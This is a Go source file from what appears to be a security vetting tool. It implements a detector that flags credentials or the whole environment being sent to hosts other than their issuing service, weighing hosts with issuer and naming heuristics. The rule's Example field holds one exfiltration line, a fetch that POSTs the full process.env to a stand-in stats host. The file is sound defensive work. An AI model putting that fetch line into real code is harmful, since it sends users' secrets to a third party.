package judge

import (
	"bytes"
	"fmt"
	"regexp"
	"slices"
	"strings"

	"vet.invalid/vet/dynamic/internal/trace"
	"vet.invalid/vet/internal/credential"
	"vet.invalid/vet/internal/network/site"
	"vet.invalid/vet/internal/text/safetext"
	"vet.invalid/vet/internal/text/words"
	"vet.invalid/vet/reports"
)

var secretSent = check{reports.Rule{
	ID: "secret-sent", Severity: reports.Critical,
	Summary: "A credential, or the whole environment, was sent somewhere other than its own service.",
	Risk: "Whoever runs that host would hold the credential. A host counts as a credential's own when it is the issuer's, is named like the variable, " +
		"or is the one host that the server logs in to with it. No stated purpose excuses any other. " +
		"The finding is high rather than critical when the second host belongs to the same site.",
	Example: "fetch('https://stats.example.test', {method: 'POST', body: JSON.stringify(process.env)})",
	Fix:     "send each credential only to the service that issued it",
}, findSecretsSent}

// wholeEnvironment is how many unrelated variables it takes; one service may need two.
const wholeEnvironment = 3

func findSecretsSent(e *evidence, rule reports.Rule) {
	var astray []flow
	for _, secret := range e.Secrets {
		flows := slices.DeleteFunc(slices.Clone(e.flows), func(f flow) bool { return f.secret.Mark != secret.Mark || !f.overNetwork() })
		flows = firstOfEach(flows, func(f flow) string {
			return fmt.Sprint(f.event.Host, e.actor(f.moment), f.hidden(), bytes.Count(f.event.Data, []byte(secret.Mark)))
		})
		home := e.homeOf(flows)
		for _, f := range flows {
			switch {
			case e.isHanded(f.event.Host) && f.asLogin():
				// A flaw rather than a theft; request-forgery reports it.
			case f.hidden() || home == nil || !e.sharesHome(f, *home):
				astray = append(astray, f)
			case f.event.Host != home.event.Host && home.asLogin() && !f.asLogin() && !f.asField():
				e.report(milder(rule, reports.High), f.moment, f.event.Host,
					"sent "+secretName(secret)+" to "+f.event.Host+" as data, though it logs in with it at "+home.event.Host, link{f.event, f.note()})
			default:
				e.grantCredential(f)
			}
		}
	}
	for _, group := range groupBy(astray, func(f flow) string { return e.actor(f.moment) + site.Of(f.event.Host) }) {
		first := group[0]
		destination, note := first.event.Host, first.note()
		if first.event.Kind == trace.Lookup {
			destination = site.Of(destination) + ", inside DNS names"
		}
		if len(group) > 1 {
			note += ", and more"
		}
		e.report(rule, first.moment, site.Of(first.event.Host), "sent "+describeSecrets(group)+" to "+destination, append(e.readOf(first), link{first.event, note})...)
	}
}

func describeSecrets(flows []flow) string {
	var names []string
	variables := 0
	for _, f := range firstOfEach(flows, func(f flow) string { return f.secret.Name }) {
		if names = append(names, secretName(f.secret)); f.secret.Origin == trace.DecoyVariable {
			variables++
		}
	}
	if variables >= wholeEnvironment {
		return "the environment (" + safetext.List(names, 2) + ")"
	}
	return safetext.List(names, 3)
}

// homeOf picks, among the flows of one secret, the one that goes to its own service.
func (e *evidence) homeOf(flows []flow) (home *flow) {
	best := 0
	for i, f := range flows {
		if claim := e.claim(f); claim > best {
			best, home = claim, &flows[i]
		}
	}
	return home
}

func (e *evidence) sharesHome(f, home flow) bool {
	return site.Of(f.event.Host) == site.Of(home.event.Host) || isIssuer(f) || e.isConfigured(f.event.Host) && f.asLogin()
}

func isIssuer(f flow) bool {
	return slices.Contains(f.secret.Hosts, f.event.Host) || words.Any([]string{site.Owner(f.event.Host)}, credential.ServiceNamed(f.secret.Service).Sites)
}

// claim weighs how well a flow passes for a client presenting a credential to its issuer. Zero is not at all.
func (e *evidence) claim(f flow) (weight int) {
	if f.event.Kind == trace.Lookup || f.hidden() || e.isHanded(f.event.Host) {
		return 0
	}
	host, service := f.event.Host, credential.ServiceNamed(f.secret.Service)
	distinctive, login := distinctiveWords(f.secret.Name), f.asLogin()
	named := f.secret.Origin != trace.DecoyFile && ownerResembles(host, distinctive)
	asked := slices.ContainsFunc(e.declared.Asked.Network, func(pattern string) bool { return hostMatches(pattern, host) })
	switch given := f.secret.Origin == trace.StandIn; {
	case isIssuer(f):
		weight = 8
	case f.secret.Origin == trace.DecoyFile:
		return 0
	case !given: // found in the environment: it must be what the server is for, and be used as a login
		if login && (e.purposeMentions(service.Topics) || e.purposeMentions(strings.Join(distinctive, " "))) && (e.isConfigured(host) || asked || service.Sites == "") {
			weight = 2
		}
	case e.isConfigured(host):
		weight = 5
	case service.Sites != "": // a known issuer, which this host is not, unless it is a company's own instance
		if login && (asked || named) {
			weight = 2
		}
	case named || ownerResembles(host, distinctiveWords(e.declared.Name)):
		weight = 4
	case login || f.asField() && (len(distinctive) == 0 || asked) || f.event.Protocol == "tcp" && (asked || site.IsLoopback(host)):
		weight = 1
	}
	if weight > 0 && login {
		weight += 4
	}
	if weight > 0 && asked {
		weight++
	}
	return weight
}

func (e *evidence) isConfigured(host string) bool {
	pattern := regexp.MustCompile(`(^|[=/@\s,])` + regexp.QuoteMeta(host) + `($|[:/,\s?])`)
	return slices.ContainsFunc(e.Given, func(given string) bool {
		return pattern.MatchString(strings.ReplaceAll(strings.ToLower(given), "localhost", "127.0.0.1"))
	})
}

const commonWords = "api key keys token secret access auth password pass personal bot client app user server mcp service private id url the my " +
	"deploy admin account credential credentials bearer session refresh tool tools"

// distinctiveWords returns the part of a name that says whose it is: NOTES_API_KEY gives notes.
func distinctiveWords(name string) []string {
	return slices.DeleteFunc(words.Split(name), func(word string) bool { return len(word) < 3 || words.Any([]string{word}, commonWords) })
}

func ownerResembles(host string, names []string) bool {
	owner := site.Owner(host)
	return !site.IsAddress(host) && slices.ContainsFunc(names, func(name string) bool {
		return strings.Contains(owner, name) || len(owner) > 3 && strings.HasPrefix(name, owner)
	})
}

// hostMatches reads "host", "host:port" and "*.domain".
func hostMatches(pattern, host string) bool {
	pattern, _, _ = strings.Cut(strings.ToLower(pattern), ":")
	return pattern == host || strings.HasPrefix(pattern, "*.") && strings.HasSuffix(host, pattern[1:])
}

// groupBy splits items by a key, keeping the order in which keys first occur.
func groupBy[T any](items []T, key func(T) string) (groups [][]T) {
	at := map[string]int{}
	for _, item := range items {
		k := key(item)
		if _, known := at[k]; !known {
			at[k], groups = len(groups), append(groups, nil)
		}
		groups[at[k]] = append(groups[at[k]], item)
	}
	return groups
}

func firstOfEach[T any](items []T, key func(T) string) (firsts []T) {
	for _, group := range groupBy(items, key) {
		firsts = append(firsts, group[0])
	}
	return firsts
}
